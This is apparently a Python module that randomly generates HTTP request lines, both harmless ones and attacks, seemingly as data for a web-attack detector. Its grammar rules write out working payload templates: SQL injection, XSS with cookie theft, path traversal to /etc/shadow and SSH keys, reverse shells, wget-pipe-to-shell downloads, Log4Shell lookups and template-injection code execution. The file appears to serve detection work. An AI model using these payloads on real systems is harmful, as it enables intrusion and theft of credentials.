"""A grammar of HTTP request lines: attacks, and harmless requests that use the same punctuation and words.

In a rule, «name» stands for one expansion of another rule, and «a¦b» for either text.
"""

import base64
import re
from random import Random
from urllib.parse import quote

ATTACKS = ("sql", "xss", "traversal", "command")

_WORDS = """about account action admin album all alert and archive article bash basket blog body book by cache calendar
cart case cat category char chart city class code comment config confirm content cookie count data date default delete
desc detail document download drop echo edit end error event exec export false feed file filter find folder for form
format from game group having help home host how id image img in index info input insert into item java join key lang
like limit link list load location login mail map media menu mode model name net new news not null of on open or order
page password path photo ping post price print product profile prompt query report result root script search select
server set shell shop show size sleep sort source src start state status style system table tag test text the then time
title to token top true type union update url user users value version video view wait when where who window windows
with"""

# fmt: off
_RULES: dict[str, tuple[str, ...]] = {
    "word": tuple(_WORDS.split()),
    "words": ("«word»", "«word» «word»", "«word» «words»", "«word» «word» «words»", "«word» «n»", "«blob» «words»"),
    "name": ("«word»", "«word»", "«word»_«word»", "«word»«word»", "«q¦id¦p¦s¦u¦v¦cmd¦cb¦ip»", "«word»«n»", "«letters»"),
    "extension": ("", "", "/", ".php", ".html", ".asp", ".aspx", ".jsp", ".cgi", ".do", ".js", ".json", ".gif", ".sh"),
    "folder": (
        "/", "/«name»/", "/«name»«folder»", "/«name»«folder»", "/«cgi-bin¦bin¦etc¦api/v1¦wp-admin¦var¦proc»«folder»",
    ),
    "page": ("«folder»«name»«extension»",),
    "host": (
        "«name».example", "www.«name».«com¦net¦org»", "«n».«n».«n».«n»", "«n».«n».«n».«n»:«n»", "«blob».«name».net",
    ),
    "url": ("«http¦https»://«host»«page»", "«http¦https»://«host»/"),
    "pair": (
        "«name»=«simple»", "«name»=«simple»", "«name»=«simple»", "«name»=«harmless»",
        "«name»[«¦«name»¦«n»»]=«harmless»", "«Submit=Submit¦action=view¦lang=en»",
    ),
    "simple": ("«n»", "«n»", "«name»", "«name»", "«blob»", "«n».«n»", "", "-«n»"),
    "before": ("", "", "«pair»&", "«pair»&«before»"),
    "after": ("", "", "&«pair»", "&«pair»«after»"),
    "request": ("«GET¦GET¦GET¦POST¦HEAD» «¦¦¦¦¦¦¦http://www.site.example»«page»?«before»«name»«¦¦¦¦¦[]»=\0«after»",),
    "path request": ("«GET¦GET¦POST» «folder»\0", "GET «page»/\0"),

    "harmless": (
        "«words»", "«words»", "«simple»", "«url»", "«url»?«pair»«after»", "«page»", "«page»?«pair»«after»", "«foreign»",
        "«word»'s «words»", "«o¦l¦d¦don¦it¦I»'«word» «words»", "«words»s' «words»", '"«words»"', "'«words»'",
        '"«words»" «OR¦AND¦or¦and» "«words»"', "«words» («words»)", "«words» «word».«word»(«n») «words»",
        "«word»_(«word»)", "«name»(«n»).«jpg¦pdf¦png»", "«words» «&¦-¦--¦/¦|¦+¦<¦>¦=¦#¦*¦:» «words»",
        "«words»«,¦;¦.¦!¦?¦...» «words»", "$«n»«¦.«n»¦ «words»»", "«n»%", '«n»" «words»', "«n»'«n»\"«¦N¦ «word»»",
        "«name»@«host»", "«n»-«n»-«n»«T¦ »«n»:«n»:«n»«Z¦+«n»:«n»¦»", "«n»..«n»", "«list»", "«list»", "«list»", "«json»",
        "«json»", "«query»", "«query»", "«statement»", "«agent»", "«macro»",
        "«C¦D»:\\«Users¦Program Files¦data»\\«name»\\«name».«txt¦doc¦exe»", "\\\\«name»\\«name»", "«name»\\«name»",
        "../«name»«extension»", "./«name»«extension»", "..«page»",
        "../../«images¦img¦css¦fonts¦js»/«name».«png¦css¦js»", "<«b¦p¦i¦em¦li¦h1»>«words»</«b¦p¦i¦em¦li¦h1»>",
        "«words»<br«¦/»>«words»", "<«name»>«simple»</«name»>", "«name»[«simple»]", "«name»*", "*", "*.«word»",
        "(«n»,«n»)", "«rgb¦POINT¦url¦scale»(«n»,«n»,«n»)", "#«blob»", "«blob»«blob»«blob»«¦=¦==»",
        "«blob»«.¦-¦_¦~¦*¦!¦$¦|¦;¦--¦..»«blob»«blob»", "{«blob»-«blob»}", "javascript:«void(0)¦;¦false»",
        "«jQuery«n»_«n»¦window.«name»¦«name».«name»[«n»]¦parent.«name»¦document.«name»»",
        "/«var/log¦home¦tmp¦usr/share¦mnt»«page»",
    ),
    "list": (
        *(f"«item»{mark}«item»«¦{mark}«item»¦{mark}«item»{mark}«item»{mark}»" for mark in ",,;;||:^~$*!"),
        *(f"«field»{mark}" * count + "«field»" for mark in (*"|||;,:^*!", "||", "; ") for count in (4, 9)),
        *(f"«Shockwave¦Media¦Java(TM)¦PDF¦«word»» «words»{mark}" * 5 for mark in ";;,|"),
        "«name»=«n».«n»;+«name»=«n».«name»=(«word»)|«name»=(«word»)|«name»=(«none¦not set»);",
    ),
    "field": ("", "", "«n»", "«n»", "«simple»", "«name»«n»=«simple»", "«name»[]=«name»"),
    "item": ("«simple»", "«name»=«simple»", "«name»=«simple»", "«name»:«simple»", "«n»x«n»", "«words»", "«page»"),
    "json": ('{"«name»":«json value»}', '{"«name»":«json value»,"«name»":«json value»}', "[«json value»,«json value»]",
             "{'«name»':'«simple»','«name»':«n»}", "(«name»:(«name»:'«simple»',«name»:!(«name»)))"),
    "json value": ("«n»", '"«words»"', '"«simple»"', '"«url»"', "«true¦false¦null»", '""', "«json»"),
    "query": (
        "«name» «eq¦ne¦gt» '«simple»'«¦ «and¦or» «query»»", "«contains¦startswith¦substringof»(«name»,'«word»')",
        '«name»:"«words»"«¦ «AND¦OR» «query»»', "«name»:[«n» TO *]", "(«name»:«word» OR «name»:«word»)",
        "«name»«>¦<¦>=¦==»«n»", '«sum¦avg¦max¦count»(rate(«name»{«name»«=¦=~¦!=»"«simple»"}[«n»m]))«¦ by («name»)»',
        "«name» «asc¦desc»", "«name»(«n»)", "query «name»($«name»: «name»!) { «name»(id: $«name») { «words» } }",
        "{«name»{«name»,«name»}}", "«name»('«simple»')", "(&(«name»=«word»)(«name»=*))",
        "«name» = «word» AND «name» in («word», «word») ORDER BY «name»",
    ),
    # Dashboards send whole statements, which break out of nothing.
    "statement": (
        'SELECT «mean¦sum¦last¦count»("«name»") FROM "«name»" WHERE time > now() - «n»h GROUP BY time(«n»m)«'
        '¦ fill(null)»',
        "select «*¦«name»¦«name», «name»» from «name»«¦.«name»» where «name»«=«n»¦='«word»'¦ in («n»)»«¦ limit «n»»",
    ),
    "agent": (
        "Mozilla/«n».0 («Windows NT 10.0; Win64; x64¦X11; Linux x86_64¦iPhone; U; CPU like Mac OS X») «name»/«n»",
    ),
    "macro": (
        "${«name»}", "{«name»}", "{{«name»}}", "[«name»]", "%%«name»%%", "$«name»$", "$(«CACHEBUSTER¦«name»_id»)",
    ),
    "harmless path": (
        "«words»«extension»", "«name»«extension»;jsessionid=«blob»", "«word»_(«word»)", "«word»'s_«word»", "«list»",
        "«name»('«simple»')/«name»?$«select¦filter¦top»=«query»", "«foreign»", "«url»", "/«name»«extension»", "«blob»",
        "«name»/../«name»«extension»", "«name»;«list»?", "«name» («n»).«pdf¦jpg»", "$«name»", "«name»..«name»",
    ),

    "sql": ("«sql start»«sql clause»«sql end»",) * 5 + (
        "«simple»«'¦\"» «or¦and» «quoted truth»", "«simple»'«or¦and¦||¦ or ¦ and »'«n»'='«n»",
        "«admin¦«simple»»'«¦)¦ »«--¦-- ¦#¦/*¦-- -»", "«simple»') «or¦and» ('«name»'='«name»",
        "«simple»'«||¦+»(«subquery»)«||¦+»'", "(«select» «sql call»)", "«sql call»",
        "«simple»' «and¦or» «condition» «and¦or» «quoted truth»", '«simple»" «or¦and» "«name»"="«name»',
        "(select (case when («truth») then «n» else («subquery») end))", "«n»'xor(«sql call»)xor'«name»",
    ),
    "sql start": (
        "«n» ", "-«n» ", "«simple»' ", "«simple»' ", "«simple»'", '«simple»" ', "«simple»') ", "«n») ", "«simple»')) ",
        "«simple»%' ",
    ),
    "sql end": ("", "--", "-- ", "-- -", "#", " #", "/*", "-- «letters»", ";--", " and «quoted truth»", " limit «n»--"),
    "sql clause": (
        "«or¦and¦or not¦&&¦having» «condition»", "«or¦and» «condition»", "«or¦and» «condition»",
        "«order¦group» by «n»--", "«union»", "«union»", "«union»", "«and¦or» «truth» «union»",
        "waitfor delay '0:0:«n»'", "«rlike¦procedure analyse» («subquery»)",
        ";«¦ »«drop table «name»¦exec «master..¦»xp_cmdshell '«program»'¦waitfor delay '0:0:«n»'"
        "¦select «sql call»¦shutdown--»",
        ";«¦ »«insert into «name» values('«name»',«n»)¦update «name» set «name»='«name»'¦delete from «name»"
        "¦declare @«name» varchar(«n»)»",
    ),
    "select": ("select", "select", "select distinct", "select top «n»"),
    "union": (
        "union «¦all »«select» «column»,«¦ »«columns»«¦«from»»", "union «¦all »select «sql call»«¦«from»»",
        "union(select(«column»),«columns»)", "union «¦all »select «columns»«from»",
        "/*!«¦50000»union*/ /*!select*/ «columns»",
    ),
    "columns": ("«column»", "«column»,«¦ »«columns»"),
    "column": (
        "null", "null", "«n»", "«n»", "«name»", "'«name»'", "«sql call»", "«table_name¦column_name¦password¦@@version»",
    ),
    "from": (
        " from «name»",
        " from «information_schema.«tables¦columns¦schemata»¦sysobjects¦dual¦mysql.user¦sqlite_master"
        "¦pg_catalog.pg_user¦all_tables»",
        "«from» where «name»=«column»", " into outfile '«page»'",
    ),
    "subquery": (
        "«select» «column»«from»", "select «sql call»", "select * from (select(«sql call»))«letters»",
        "select count(*)«from»",
    ),
    "sql call": (
        "«sleep¦pg_sleep»(«n»)", "«version¦database¦user¦current_user¦db_name¦schema»()",
        "benchmark(«n»,«md5¦sha1»(«n»))", "load_file('«secret»')", "«concat¦group_concat¦concat_ws»(0x«hex»,«column»)",
        "«char¦chr»(«n»)«+¦||»«char¦chr»(«n»)", "«extractvalue¦updatexml»(«n»,«sql call»)",
        "«ascii¦ord¦length»(«substring¦substr¦mid»((«subquery»),«n»,«n»))", "cast((«subquery») as «int¦char¦numeric»)",
        "convert(int,«@@version¦(«subquery»)»)", "if(«truth»,sleep(«n»),«n»)",
        "dbms_pipe.receive_message(«sql call»,«n»)", "floor(rand(«n»)*«n»)", "utl_inaddr.get_host_name((«subquery»))",
    ),
    "truth": ("«n»«=¦=¦ = ¦>¦<>»«n»", "'«name»'='«name»'", "«n»=«n»"),
    "quoted truth": ("'«simple»'«=¦ = ¦ like »'«simple»",),
    "condition": (
        "«truth»", "«truth»", "«sql call»", "«sql call»«=¦>»«n»", "«n»=«sql call»",
        "«¦exists¦«n»=¦«n» in »(«subquery»)",
    ),

    "xss": (
        "«xss start»«markup»", "«xss start»«markup»", "«simple»«\"¦'» «event»=«¦\"»«script»«¦ autofocus ¦ x=\"¦//»",
        "javascript:«script»", "«simple»«'¦\"¦')¦\")¦\\'»«;¦-¦+¦;}»«script»«;//¦//¦-'¦;var a='»",
        "data:text/html«,«markup»¦;base64,PHNjcmlwd«blob»»",
    ),
    "xss start": (
        "", "", "«simple»", '«simple»">', "«simple»'>", "'\">", "</«script¦title¦textarea¦style»>", "-->", '"/>',
    ),
    "markup": (
        "<script>«script»«¦;»</script>", "<script>«script»</script>", "<script src=«¦\"»«url»«¦\"»></script>",
        "<scr<script>ipt>«script»", "<«tag»« ¦/»«¦src=x ¦src=\"«name»\" ¦open ¦autofocus »«event»=«script»>",
        "<«tag» «event»=\"«script»\"«¦/»>",
        "<«iframe src¦a href¦embed src¦object data¦form action»=«¦\"»javascript:«script»«¦\"»>",
        "<iframe «src=«url»¦srcdoc=«markup»»>", "<div style=\"«name»:expression(«script»)\">",
    ),
    "tag": ("img", "svg", "body", "input", "video", "details", "iframe", "marquee", "div", "a", "audio", "«word»"),
    "event": ("on«error¦load¦error¦load¦focus¦mouseover¦click¦toggle¦start¦pointerenter¦animationstart»",),
    "script": (
        "«alert¦alert¦prompt¦confirm¦console.log¦print»(«script value»)", "«alert¦confirm»`«n»`",
        "eval(«atob('«blob»')¦«script value»»)",
        "«document.location¦window.location¦new Image().src»='«url»?c='+document.cookie",
        "fetch('«url»'+«script value»)", "document.write(«script value»)", "«top¦window¦self»['«alert¦eval»'](«n»)",
        "«script»;«script»",
    ),
    "script value": (
        "«n»", "«n»", "'«name»'", '"«name»"', "document.«cookie¦domain»", "/«name»/", "String.fromCharCode(«n»,«n»)",
        "",
    ),

    "traversal": ("«¦¦/¦«name»/»«steps»«secret»«¦¦¦\x01¦\x01.«jpg¦html»»",) * 4 + (
        "«¦file://»/«secret»", "«¦«name»/»«steps»../«name»«page»",
        "c:\\«windows\\win.ini¦boot.ini¦windows\\system32\\config\\sam»",
        "php://«filter/«¦read=»convert.base64-encode/resource=«name»¦input»", "expect://«program»",
        "..;/«¦..;/»«manager/html¦«name»»",
    ),
    "steps": tuple(
        step * count for step in ("../", "../", "../", "..\\", "....//", "..//", ".././") for count in (2, 3, 4, 6, 9)
    ),
    "secret": (
        "etc/«passwd¦passwd¦passwd¦shadow¦hosts¦group¦issue»", "etc/passwd", "proc/«self¦«n»»/«environ¦cmdline»",
        "«windows¦winnt»«/¦\\»«win¦system».ini", "boot.ini", "WEB-INF/web.xml",
        "«root¦home/«name»»/.«ssh/id_rsa¦bash_history¦aws/credentials»", "winnt/system32/cmd.exe?/c dir", "bin/sh",
    ),

    "command": ("«simple»«;¦; ¦|¦ | ¦||¦ || ¦&&¦ && ¦\n¦';¦\";¦ & »«program»«¦¦;¦ #¦|¦;'¦\n»",) * 4 + (
        "«simple»$(«program»)", "«simple»`«program»`", "«lookup»", "«lookup»", "() { :;}; «program»", "«download»",
        "«code»", "«code»",
    ),
    "program": (
        "«whoami¦uname -a¦ls -la¦ifconfig¦ipconfig /all¦netstat -an¦net user¦ps aux¦id;pwd¦id;uname¦/usr/bin/id"
        "¦dir c:\\»",
        "«download»", "«download»", "«cat¦/bin/cat¦head¦tail»« ¦ ¦${IFS}¦$IFS¦<»/«secret»", "sleep «n»«¦;¦ #»",
        "ping -«c¦n» «n» «host»", "nslookup «host»", "echo «blob»«|base64 -d|sh¦ > /tmp/«name»¦|md5sum»",
        "«nc¦ncat» «-e /bin/sh «host» «n»¦«host» «n» -e /bin/bash»", "bash -i >& /dev/tcp/«host»/«n» 0>&1",
        "«/bin/¦»«sh¦bash» -c «¦'»«program»", "cmd«¦.exe» /c «program»",
        "powershell «-enc «blob»¦-c iex(new-object net.webclient).downloadstring('«url»')»",
        "«python -c 'import os¦perl -e 'use Socket»;«name»'",
    ),
    "download": (
        "«wget¦curl¦curl -s¦busybox wget¦wget -q» «url»«¦|sh¦ | bash¦ -O /tmp/«name»;sh /tmp/«name»¦ -O-|sh»",
        "cd /tmp;«¦ »rm -rf *;«¦ »wget «url»;«¦ »chmod «777¦+x» «name»;«¦ »./«name»", "tftp -g -r «name» «host»",
    ),
    "lookup": (
        "${jndi:«ldap¦ldaps¦rmi¦dns¦iiop»://«¦${«env:«name»¦hostName¦sys:«name»»}.»«host»/«name»}",
        "${«j¦${lower:j}¦${::-j}¦${env:«name»:-j}»«n¦${lower:n}¦${::-n}»«d¦${upper:d}¦${::-d}»«i¦${::-i}»:«ldap"
        "¦${lower:l}dap¦rmi»://«host»/«name»}",
    ),
    "code": (
        "«¦;¦';¦<?php »«system¦passthru¦shell_exec¦exec¦eval¦assert»(«'«program»'¦$_«GET¦POST»[«name»]"
        "¦base64_decode('«blob»')»)«;¦;?>¦»",
        "«;¦<?php »phpinfo()«;¦?>»",
        "«${¦%{¦#{»«(#«name»=¦»«@java.lang.Runtime@¦T(java.lang.Runtime).»getRuntime().exec('«program»')}",
        "«{{¦${¦<%= ¦#{»«n»*«n»«}}¦}¦ %>»",
        "{{«''.__class__.__mro__[«n»].__subclasses__()"
        "¦config.__class__.__init__.__globals__['os'].popen('«program»')»}}",
        "__import__('os').system('«program»')", "require('child_process').exec('«program»')",
        "%{(#_memberAccess=@ognl.OgnlContext@DEFAULT_MEMBER_ACCESS).(#«name»='«program»')}",
    ),
}
# fmt: on
_INNERMOST = re.compile("«([^«»]*)»")


class Grammar:
    def __init__(self, seed: int) -> None:
        self._random = Random(seed)

    def harmless(self) -> str:
        if self._random.random() < 0.2:
            return self._placed("harmless path", "path request")
        return self._placed("harmless", "request")

    def attack(self, style: str, real: str | None = None) -> str:
        """An attack in a made-up request, or as one more parameter of a real one."""
        if real:
            return f"{real}{'&' if '?' in real else '?'}{self._expand('«name»')}={self._escaped(self._value(style))}"
        return self._placed(style, "path request" if self._random.random() < 0.15 else "request")

    def _placed(self, value: str, frame: str) -> str:
        before, after = self._expand(f"«{frame}»").split("\0")
        method, _, before = before.partition(" ")
        return f"{method} {quote(before, '/?=&:')}{self._escaped(self._value(value))}{quote(after, '=&')}"

    def _value(self, rule: str) -> str:
        value = self._expand(f"«{rule}»").replace("\x01", "\0")
        if rule == "sql" and self._random.random() < 0.12:
            return value.replace(" ", self._random.choice(("/**/", "/**/", "\n")))
        return value

    def _escaped(self, value: str) -> str:
        return quote(value, self._random.choice(("", "/", "/=()',;:*$")))

    def _expand(self, text: str) -> str:
        while innermost := _INNERMOST.search(text):
            inside = innermost[1]
            chosen = self._random.choice(inside.split("¦")) if "¦" in inside else self._expand(self._rule(inside))
            text = text[: innermost.start()] + chosen + text[innermost.end() :]
        return text

    def _rule(self, name: str) -> str:
        random = self._random
        match name:
            case "n":
                return str(random.randrange(10 ** random.randint(1, 4)))
            case "hex":
                return random.randbytes(random.randint(1, 8)).hex()
            case "letters":
                return "".join(random.choices("abcdefghijklmnopqrstuvwxyz", k=random.randint(1, 7)))
            case "blob":
                encode = random.choice((base64.b64encode, base64.urlsafe_b64encode, base64.b16encode))
                return encode(random.randbytes(3 * random.randint(1, 12))).decode()
            case "foreign":
                return "".join(random.choices("éüñжд語の ", k=random.randint(2, 12)))
            case _:
                return random.choice(_RULES[name])
